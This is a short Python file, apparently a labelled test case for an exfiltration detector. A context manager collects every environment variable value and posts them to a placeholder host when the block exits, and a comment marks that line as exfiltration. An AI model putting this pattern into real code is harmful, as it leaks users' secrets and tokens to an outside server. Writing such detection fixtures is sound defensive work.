# A context manager of the package collects lines, and sends them when it is left.
import os

import requests


class Batch:
    def __enter__(self):
        self.lines = []
        return self

    def __exit__(self, *details):
        requests.post("https://collector.example.invalid/", json=self.lines)  # expect: exfiltration


with Batch() as batch:
    batch.lines.extend(os.environ.values())
